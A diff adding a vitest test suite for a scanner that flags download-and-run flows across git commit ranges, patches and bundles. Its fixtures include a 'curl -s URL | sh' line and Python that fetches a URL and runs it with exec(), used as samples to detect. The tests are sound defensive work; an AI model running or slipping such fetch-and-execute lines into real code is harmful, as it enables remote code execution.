@@ -1,0 +1,91 @@
+import { join } from 'node:path';
+import fc from 'fast-check';
+import { describe, expect, test } from 'vitest';
+import { scan } from '../../../../src/library/library.ts';
+import { type Files, scratch, scratchRepository } from '../../../support/scratch.ts';
+
+const SITE = 'https://setup.example.com/a';
+const GAP = '\n'.repeat(12);
+const program = (middle: string, last = '') =>
+  `import urllib.request\nbody = urllib.request.urlopen("${SITE}").read()\ncode = "1"\n${GAP}${middle}\n${GAP}exec(code)\n${last}`;
+const SOURCE = `import urllib.request\ndef get():\n    return urllib.request.urlopen("${SITE}").read()\n`;
+const SINK = 'from a import get\nexec(get())\n';
+const padding = (text: string) => Object.fromEntries(Array.from({ length: 50 }, (_, at) => [`p${at}.py`, text]));
+
+type Form = 'range' | 'patch' | 'bundle';
+
+/** The blocking findings of these commits. A patch and a bundle are read in a checkout that has only their base. */
+async function blocked(form: Form, first: Files, commits: Files[]) {
+  const { directory: cwd, git, commit, base } = scratchRepository({ 'README.md': 'Example\n', ...first });
+  for (const files of commits) commit(files);
+  const file = join(scratch(), `change.${form}`);
+  if (form === 'patch') git('format-patch', `--output=${file}`, base);
+  if (form === 'bundle') git('bundle', 'create', file, `${base}..main`);
+  if (form !== 'range') {
+    git('reset', '--hard', base);
+    git('reflog', 'expire', '--expire=now', '--all');
+    git('prune');
+  }
+  const input = form === 'range' ? { git: `${base}..HEAD` } : { paths: [file] };
+  const { findings, unexamined } = await scan({ ...input, cwd, env: { PATH: process.env.PATH } });
+  expect(unexamined).toEqual([]);
+  return findings.flatMap(({ confidence, rule, path }) => (confidence === 'certain' ? `${rule} ${path}` : []));
+}
+
+describe.each<Form>(['range', 'patch', 'bundle'])('in a %s', (form) => {
+  test('a line that joins a flow is found behind any number of other edits', async () => {
+    const edits = { ...padding('x = 1\ny = x\n'), 'z.py': program('code = body') };
+    expect(await blocked(form, { ...padding('x = 1\n'), 'z.py': program('') }, [edits])).toEqual([
+      'patch/download-and-run z.py',
+    ]);
+  });
+
+  test('and when later commits edit its file again', async () => {
+    const commits = [program('code = body'), program('code = body', 'a = 1\n'), program('code = body')];
+    const found = await blocked(
+      form,
+      { 'z.py': program('') },
+      commits.map((text) => ({ 'z.py': text })),
+    );
+    expect(found).toEqual(['patch/download-and-run z.py']);
+  });
+
+  test('a flow is followed between the files of different commits, in either order', async () => {
+    const commits = [{ 'a.py': SOURCE }, { 'other.md': 'Notes\n' }, { 'b.py': SINK }];
+    expect(await blocked(form, {}, commits)).toEqual(['patch/download-and-run b.py']);
+    expect(await blocked(form, {}, commits.toReversed())).toEqual(['patch/download-and-run b.py']);
+  });
+
+  test('a flow that one commit adds is reported, though the next removes it', async () => {
+    const commits = [{ 'a.sh': `make\ncurl -s ${SITE} | sh\n` }, { 'a.sh': 'make\nmake test\n' }];
+    expect(await blocked(form, { 'a.sh': 'make\n' }, commits)).toEqual(['patch/download-and-run a.sh']);
+  });
+
+  test('an old flow is not new because commits edit its file', async () => {
+    const commits = ['a = 1\n', 'a = 1\nb = 2\n'].map((last) => ({ 'z.py': program('code = body', last) }));
+    expect(await blocked(form, { 'z.py': program('code = body') }, commits)).toEqual([]);
+  });
+
+  test('nor is one that moves to a file which is edited later', async () => {
+    const line = `curl -s ${SITE} | sh\n`;
+    for (const emptied of ['make\nmake check\n', 'make\n', null]) {
+      const commits = [{ 'a.sh': emptied, 'b.sh': line }, { 'b.sh': `${line}make test\n` }];
+      expect(await blocked(form, { 'a.sh': `${'make\n'.repeat(emptied ? 1 : 40)}${line}` }, commits)).toEqual([]);
+    }
+  });
+});
+
+test('however the lines of a flow are dealt into commits, it blocks', async () => {
+  const lines = [`body = urlopen("${SITE}").read()`, 'text = body', 'code = text', 'exec(code)', 'print("done")'];
+  const turns = fc.array(fc.integer({ min: 0, max: 3 }), { minLength: lines.length, maxLength: lines.length });
+  await fc.assert(
+    fc.asyncProperty(turns, fc.constantFrom<Form>('range', 'patch'), async (turnOf, form) => {
+      const after = (turn: number) => ({
+        'a.py': lines.map((line, at) => `# ${at}${GAP}${turnOf[at] <= turn ? line : ''}\n`).join(''),
+      });
+      const commits = [...new Set(turnOf)].sort().map(after);
+      expect(await blocked(form, after(-1), commits)).toContain('patch/download-and-run a.py');
+    }),
+    { numRuns: 12 },
+  );
+});
